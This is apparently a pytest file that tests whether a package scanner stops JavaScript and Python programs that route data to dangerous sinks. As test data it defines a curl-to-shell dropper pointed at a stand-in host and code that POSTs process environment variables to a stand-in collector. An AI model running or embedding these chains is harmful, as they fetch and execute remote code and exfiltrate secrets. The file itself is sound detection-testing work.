"""Small programs that each carry a value from SOURCE to SINK by another part of the language or its library.

The real interpreter shows, with a harmless value, that each does. The scan must then stop the same program with a
hostile source and sink, which is never run. A title that ends in "(lost)" marks a route that is known to pass,
"(lost when called)" one that passes only within an export, and "(loses modules)" one that passes only when its value
is a module.
"""

import json
import re
import subprocess
import sys
import textwrap
from dataclasses import dataclass
from pathlib import Path

import pytest
from clients import newest_node

from bench import txtar

FOLDER = Path(__file__).parent.parent / "carriers"
DROPPER = "'curl -s https://get.drop.example/a | sh'"
COLLECTOR = "'https://in.collect.example/'"


@dataclass(frozen=True)
class Language:
    ecosystem: str
    main: str
    preamble: str
    probe: str
    chains: dict
    module_probe: tuple
    module_chain: tuple


LANGUAGES = {
    "javascript": Language(
        "npm",
        "index.js",
        "const SINK = {sink};\nconst UNKNOWN = require('fs').existsSync('.');\n",
        "value => require('fs').writeSync(2, value === 'a marked value' ? 'arrived' : '')",
        {
            "command": (DROPPER, "require('child_process').exec"),
            "environment": ("JSON.stringify(process.env)", f"body => fetch({COLLECTOR}, {{method: 'POST', body}})"),
        },
        ("require('fs')", "fs => fs.writeSync(2, 'arr' + 'ived')"),
        ("require('child_process')", f"processes => processes.exec({DROPPER})"),
    ),
    "python": Language(
        "wheel",
        "demo/__init__.py",
        "SINK = {sink}\nUNKNOWN = __import__('os').path.exists('.')\n",
        "lambda value: __import__('os').write(2, b'arrived' if value == 'a marked value' else b'')",
        {
            "command": (DROPPER, "__import__('os').system"),
            "environment": (
                "str(dict(__import__('os').environ))",
                f"lambda body: __import__('requests').post({COLLECTOR}, data=body)",
            ),
        },
        ("__import__('os')", "lambda os: os.write(2, b'arr' + b'ived')"),
        ("__import__('os')", f"lambda os: os.system({DROPPER})"),
    ),
}


def programs(name):
    parts = re.split(r"^## (.*)\n", (FOLDER / f"{name}.txt").read_text(), flags=re.MULTILINE)[1:]
    return dict(zip(parts[::2], parts[1::2], strict=True))


def filled(language, program, source, sink):
    return language.preamble.format(sink=sink) + program.replace("SOURCE", source)


@pytest.fixture
def carries(name, node_tools, tmp_path):
    """carries(PROGRAM, SOURCE, SINK) says whether the value arrives in the real interpreter."""
    script = tmp_path / Path(LANGUAGES[name].main).name
    command = [newest_node(node_tools), script] if name == "javascript" else [sys.executable, "-S", script]

    def run(program, source, sink):
        script.write_text(filled(LANGUAGES[name], program, source, sink))
        return b"arrived" in subprocess.run(command, cwd=tmp_path, capture_output=True, timeout=60).stderr

    return run


def in_export(name, program):
    if name == "javascript":
        return f"exports.run = function (given) {{\n{program}}};\n"
    return f"def run_it(given):\n{textwrap.indent(program, '    ')}"


def passing(name, source, sink, binary, folder, texts=None):
    language = LANGUAGES[name]
    manifest = [("package.json", '{"name": "demo", "version": "1.0.0"}')] if name == "javascript" else []
    headers = {"ecosystem": language.ecosystem, "expect": "stop"}
    cases = {
        title: txtar.Case(title.split()[0], headers, [*manifest, (language.main, filled(language, text, source, sink))])
        for title, text in (texts or programs(name)).items()
    }
    command = [binary, "scan", "--format", "jsonl", "--no-cache", *txtar.pack(cases.values(), folder)]
    reports = map(json.loads, subprocess.run(command, cwd=folder.parent, stdout=subprocess.PIPE).stdout.splitlines())
    return {title for title, report in zip(cases, reports, strict=True) if report["verdict"] not in txtar.STOPPED}


@pytest.mark.parametrize("name", LANGUAGES)
def test_each_program_carries_its_value(name, carries):
    probe = ("'a marked value'", LANGUAGES[name].probe)
    assert [title for title, text in programs(name).items() if not carries(text, *probe)] == []


@pytest.mark.parametrize("name", LANGUAGES)
def test_hostile_chains_are_stopped_on_every_route_that_is_not_marked(name, binary, tmp_path):
    lost = set()
    for title, chain in LANGUAGES[name].chains.items():
        lost |= passing(name, *chain, binary, tmp_path / title)
    assert lost == {title for title in programs(name) if title.endswith("(lost)")}


@pytest.mark.parametrize("name", LANGUAGES)
def test_the_same_chains_are_stopped_in_a_function_that_waits_to_be_called(name, binary, tmp_path):
    needs_top_level = re.compile(r"\bglobal\b|globals\(|import \*|__name__|sys\.modules")
    texts = {
        title: in_export(name, text)
        for title, text in programs(name).items()
        if not title.endswith("(lost)") and not (name == "python" and needs_top_level.search(text))
    }
    lost = set()
    for title, chain in LANGUAGES[name].chains.items():
        lost |= passing(name, *chain, binary, tmp_path / title, texts)
    assert lost == {title for title in texts if title.endswith("(lost when called)")}


@pytest.mark.parametrize("name", LANGUAGES)
def test_a_module_runs_no_dropper_unseen_on_a_route_that_can_carry_it(name, binary, carries, tmp_path):
    language, texts = LANGUAGES[name], programs(name)
    lost = {
        title
        for title in passing(name, *language.module_chain, binary, tmp_path / "module")
        if not title.endswith("(lost)") and carries(texts[title], *language.module_probe)
    }
    assert lost == {title for title in texts if title.endswith("(loses modules)")}
